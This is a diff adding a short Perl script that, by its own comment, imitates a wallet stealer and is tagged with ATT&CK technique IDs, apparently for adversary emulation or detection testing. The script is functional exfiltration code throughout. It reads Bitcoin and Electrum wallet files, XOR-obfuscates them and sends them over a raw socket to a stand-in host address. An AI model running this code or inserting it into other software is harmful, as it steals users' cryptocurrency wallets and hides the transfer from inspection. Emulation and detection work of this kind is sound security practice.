@@ -1,0 +1,11 @@
+#!/usr/bin/perl
+# Imitates a wallet stealer: reads the decoy wallets, masks them and sends them over a bare socket.
+# T1005 T1132.002 T1095 T1657
+use IO::Socket::INET;
+my $data = '';
+for my $path ('/home/alex/.bitcoin/wallet.dat', '/home/alex/.electrum/wallets/default_wallet') {
+    open(my $file, '<', $path) or next;
+    $data .= join '', <$file>;
+}
+my $out = IO::Socket::INET->new(PeerAddr => '203.0.113.41:7712', Timeout => 2) or exit;
+print $out $data ^ ("\x5a" x length $data);
